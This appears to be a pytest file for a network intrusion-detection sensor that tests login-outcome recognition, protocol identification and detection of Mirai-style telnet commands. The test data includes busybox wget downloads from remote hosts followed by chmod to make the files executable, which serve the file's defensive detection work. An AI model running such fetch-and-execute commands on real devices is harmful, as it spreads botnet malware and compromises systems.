import random

import pytest

from edge_agent.sensor.codes import AppProtocol, LoginEvent
from edge_agent.sensor.extractor import FEATURE_NAMES, read_capture
from edge_agent.sensor.flows.features import FlowTracker
from tests.edge_agent.sensor.tshark_oracle import run_tshark
from tests.support.content_samples import (
    LOGIN_DIALOGUES,
    MIRAI_COMMANDS,
    ExtractedRows,
    build_tcp_frames,
    build_udp_frame,
)
from tests.support.environment import require_shared_data


@pytest.mark.parametrize("protocol", LOGIN_DIALOGUES, ids=lambda protocol: protocol.name)
def test_login_outcome_is_recognized_on_any_port(protocol):
    dialogue, refusal, acceptance = LOGIN_DIALOGUES[protocol]
    for response, outcome in (refusal, LoginEvent.FAILURE), (acceptance, LoginEvent.SUCCESS):
        rows = ExtractedRows(build_tcp_frames(*dialogue, response))
        assert (rows["app.protocol"][-1], rows["app.login"]) == (protocol, [LoginEvent.ATTEMPT, outcome])


@pytest.mark.parametrize("name", ["FTP", "SMTP", "TELNET", "MQTT", "HTTP", "MYSQL", "REDIS", "RTSP"])
def test_failure_is_recognized_in_the_server_direction_alone(name):
    dialogue, refusal, _ = LOGIN_DIALOGUES[AppProtocol[name]]
    frames = build_tcp_frames([], [*dialogue[1::2], refusal], port=25 if name == "SMTP" else 7001)
    assert ExtractedRows(frames[3:-2])["app.login"] == [LoginEvent.FAILURE]


def test_retransmitted_attempt_counts_once():
    frames = build_tcp_frames(*LOGIN_DIALOGUES[AppProtocol.MQTT][0], b"\x20\2\0\5")
    assert ExtractedRows([*frames[:5], frames[3]])["app.login"] == [LoginEvent.ATTEMPT, LoginEvent.FAILURE]


def test_protocol_is_remembered_for_encrypted_payloads():
    rows = ExtractedRows(build_tcp_frames(b"SSH-2.0-a\r\n", b"SSH-2.0-b\r\n", random.Random(0).randbytes(64)))
    assert (rows["app.protocol"], rows["app.login"]) == ([AppProtocol.SSH] * 3, [LoginEvent.ATTEMPT])


def test_random_payloads_are_rarely_identified():
    rng = random.Random(0)
    frames = [
        build_udp_frame(rng.randbytes(rng.randint(1, 200)), 7001, client_port=20000 + index) for index in range(1000)
    ]
    frames += build_tcp_frames([rng.randbytes(rng.randint(1, 200)) for _ in range(1000)])
    assert ExtractedRows(frames)["app.protocol"] == []


def test_protocols_match_tshark():
    (path,) = require_shared_data("corpus").glob("benign/app-alexa-app.*")
    column = FEATURE_NAMES.index("app.protocol")
    actual = [AppProtocol(int(value)).name for block in read_capture(path) for value in block.features[:, column]]
    pairs = [
        (name, expected)
        for name, (layers,) in zip(actual, run_tshark(path, ["frame.protocols"]), strict=True)
        for expected in {"HTTP", "TLS", "DNS", "DHCP"} & set(layers.upper().split(":")[4:5])
    ]
    assert len(pairs) > 1000 and sum(name != expected for name, expected in pairs) <= len(pairs) / 100


def test_mirai_commands_accumulate_and_an_administrator_stays_below_them():
    assert ExtractedRows(build_tcp_frames(MIRAI_COMMANDS, port=23))["telnet.shell_tokens"] == [1, 2, 3, 4, 6]
    commands = [b"enable\r\n", b"show system\r\n", b"wget http://example.org/firmware\r\n", b"chmod +x firmware\r\n"]
    assert max(ExtractedRows(build_tcp_frames(commands, port=23))["telnet.shell_tokens"]) == 3


def test_shell_evidence_holds_only_command_names():
    rows = ExtractedRows(build_tcp_frames(b"/bin/busybox wget http://a:hunter2@192.0.2.9/x; chmod 777 x\r\n"))
    assert rows.texts == ["busybox wget chmod"]


def test_first_payloads_have_a_shape(monkeypatch):
    blocks = []
    monkeypatch.setattr(FlowTracker, "compute_features", lambda *arguments: blocks.append(arguments[-1]))
    ExtractedRows(build_tcp_frames([bytes(range(128, 192)), bytes(64), b"hunter2\n", b"letmein\n", b"fifth"])[3:-2])
    (details,) = blocks
    assert details["payload_length"].tolist() == [64, 64, 8, 8, 5]
    assert details["payload_entropy"][:2].tolist() == [100, 0]
    assert details["payload_printable"].tolist() == [0, 0, 100, 100, 0]
    signatures = details["payload_signature"].tolist()
    assert len(set(signatures[:3])) == 3 and signatures[3:] == [signatures[2], 0]
